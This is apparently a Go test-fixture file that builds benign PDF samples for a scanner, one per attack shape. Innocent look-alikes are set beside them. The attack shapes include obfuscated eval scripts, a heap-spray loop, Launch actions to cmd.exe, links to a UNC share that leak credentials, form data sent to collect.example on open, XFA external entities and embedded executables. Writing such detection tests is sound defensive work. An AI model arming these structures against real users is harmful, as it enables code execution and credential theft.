package pdftest

import "slices"

const share = `\\files.example\share\a.pdf`

// wordArchive is the outline of an MHTML document, with nothing in it.
const wordArchive = "MIME-Version: 1.0\r\nContent-Type: multipart/related; boundary=b\r\n\r\n--b\r\nContent-Type: text/html\r\n\r\n" +
	`<html xmlns:w="urn:schemas-microsoft-com:office:word"><w:WordDocument></w:WordDocument></html>` + "\r\n--b--\r\n"

// Attacks returns a harmless file for each shape of attack. A sample without a
// Finding carries its attack in an embedded PDF.
func Attacks() []Sample {
	return slices.Concat(scriptAttacks(), actionAttacks(), payloadAttacks())
}

func scriptAttacks() []Sample {
	const spray = "var s = unescape('%u4141%u4141'); while (s.length < 0x40000) s += s; var m = []; for (var i = 0; i < 200; i++) m[i] = s + i; "
	return []Sample{
		{"packed script on open", "script-built-code", scriptOnOpen(packed())},
		{"packed script of the document", "script-built-code", func(d *Document) { d.Script(packed()) }},
		{"packed script behind a helper", "script-built-code", inField("F", `AFNumber_Format(2, 0, 0, 0, "", true); `+packed())},
		{"packed script behind a click", "script-built-code", onClick("<< /S /JavaScript /JS " + String(packed()) + " >>")},
		{"character codes", "script-built-code", scriptOnOpen("eval(String.fromCharCode(97,112,112,46,97,108,101,114,116,40,49,41));")},
		{"computed member name", "script-built-code", scriptOnOpen("this['ev' + 'al'](unescape('%61pp.alert(1)'));")},
		{"packed script behind a NUL", "script-built-code", scriptOnOpen("/**\x00/" + packed() + "/**/")},
		{"script staged in metadata", "script-staged-code", scriptOnOpen("eval(this.info.title);")},
		{"spray loop", "script-spray", scriptOnOpen(spray + alert)},
		{"API with a history", "script-risky-api", scriptOnOpen("Collab.getIcon('x'); " + alert)},
		{"packed script in XFA", "script-built-code", inXFA("", "javascript", packed())},
		{"FormCalc network call", "script-network", inXFA("", "formcalc", `Post("https://collect.example/", $.rawValue)`)},
		{"external entity in XFA", "xfa-external-entity", inXFA(`<!DOCTYPE x [<!ENTITY e SYSTEM "https://collect.example/e">]>`, "formcalc", "1")},
		{"text in a font matrix", "font-matrix-injection", withFontMatrix("1 0 0 1 0 " + String("0); alert(1); //"))},
	}
}

func actionAttacks() []Sample {
	remote := func(action string) func(*Document) {
		return onOpen("<< /S /" + action + " /F " + String(share) + " /D [0 /Fit] >>")
	}
	return []Sample{
		{"launch of a shell", "launch-program", onClick("<< /S /Launch /F (cmd.exe) >>")},
		{"launch with parameters", "launch-program", onClick("<< /S /Launch /Win << /F (notes.pdf) /P (/c echo test) >> >>")},
		{"launch on open", "launch-on-open", onOpen("<< /S /Launch /F << /Type /Filespec /F (notes.pdf) >> >>")},
		{"launch of something unknown", "launch-unknown", onClick("<< /S /Launch /F (notes.xyz) >>")},
		{"launch of a name with no ending", "launch-unknown", onClick("<< /S /Launch /F (tools.d/setup) >>")},
		{"GoToR to a share", "credential-leak", remote("GoToR")},
		{"GoToE to a share", "credential-leak", remote("GoToE")},
		{"Thread on a share", "credential-leak", remote("Thread")},
		{"ImportData from a share", "credential-leak", remote("ImportData")},
		{"share on a page event", "credential-leak", func(d *Document) {
			d.Page().Set("/AA << /O %v >>", d.Add("<< /S /GoToE /F %s /D [0 /Fit] >>", String(share)))
		}},
		{"external stream on a share", "credential-leak", func(d *Document) {
			d.Page().Resource("/XObject << /X %v >>", d.AddStream("/Subtype /Form /BBox [0 0 1 1] /F "+String(share), nil)).Draw("/X Do")
		}},
		{"form sent on open", "remote-on-open", onOpen("<< /S /SubmitForm /F << /FS /URL /F (https://collect.example/) >> >>")},
	}
}

func payloadAttacks() []Sample {
	return []Sample{
		{"embedded program", "payload-program", attaching("invoice.exe", Program())},
		{"program named as an e-invoice", "payload-program", attaching("factur-x.xml", Program())},
		{"embedded script", "payload-script", attaching("invoice.vbs", []byte(`MsgBox "test"`))},
		{"embedded web page", "payload-web-page", attaching("invoice.html", []byte("<html><script>alert(1)</script></html>"))},
		{"script that opens an attachment", "script-opens-attachment", func(d *Document) {
			d.Attach("notes.txt", []byte("notes")).Script("this.exportDataObject({cName: 'notes.txt', nLaunch: 2});")
		}},
		{"Flash", "flash", withPlayer("movie.swf", []byte("FWS\x0a\x15\x00\x00\x00\x00\x00\x00\x00\x00"))},
		{"script of a 3D scene", "media-script", withSceneScript("scene.js", []byte("scene.update();"))},
		{"program as the script of a 3D scene", "payload-program", withSceneScript("scene.js", Program())},
		{"Windows script as that of a 3D scene", "payload-script", withSceneScript("scene.vbs", []byte(`MsgBox "test"`))},
		{"Word web archive after the end", "polyglot", func(d *Document) { d.Append(wordArchive) }},
		{"embedded bad PDF", "", attaching("details.pdf", PackedScript())},
	}
}

// LookAlikes returns the innocent neighbours of the attacks.
func LookAlikes() []Sample {
	const invoice = `<?xml version="1.0"?><rsm:CrossIndustryInvoice xmlns:rsm="urn:un:unece:uncefact:data:standard:CrossIndustryInvoice:100"/>`
	return []Sample{
		{"invoice", "", func(*Document) {}},
		{"format script", "", inField("F", `AFNumber_Format(2, 0, 0, 0, "$", true);`)},
		{"calculate script", "", inField("C", `event.value = this.getField("net").value * 1.2;`)},
		{"validate script", "", inField("V", `if (event.value < 0) { app.alert("Too low"); event.rc = false; }`)},
		{"mistyped method", "", inField("K", `event.change = event.change.toUppercase();`)},
		{"print on open", "", scriptOnOpen("this.print({bUI: true});")},
		{"XFA form", "", inXFA("", "javascript", `if (xfa.host.version &lt; 8) xfa.host.messageBox("Please update");`)},
		{"XFA form in FormCalc", "", inXFA("", "formcalc", "$ = Sum(net, tax)")},
		{"manual with a sibling", "launch-document", onClick("<< /S /Launch /F (chapter2.pdf) >>")},
		{"manual with a web page beside it", "launch-document", onClick("<< /S /Launch /F (./guide.html) >>")},
		{"manual with a table beside it", "launch-document", onClick("<< /S /Launch /F (data/plot.dat) >>")},
		{"score with a tune beside it", "launch-document", onClick("<< /S /Launch /F (tune.midi) >>")},
		{"relative link", "", onClick("<< /S /GoToR /F (../terms.pdf) /D [0 /Fit] >>")},
		{"intranet link", "share-on-click", onClick("<< /S /GoToR /F " + String(share) + " /D [0 /Fit] >>")},
		{"submit button", "", onClick("<< /S /SubmitForm /F << /FS /URL /F (https://forms.example/send) >> >>")},
		{"e-invoice", "", attaching("factur-x.xml", []byte(invoice))},
		{"portfolio", "", attaching("terms.pdf", Ordinary())},
		{"job options", "", attaching("Press Quality.joboptions", []byte("<< /CompressPages true >> setdistillerparams"))},
		{"trailing padding", "", func(d *Document) { d.Append(string(make([]byte, 4096))) }},
		{"Type 3 font", "", withFontMatrix("0.001 0 0 -.001 0 0")},
	}
}
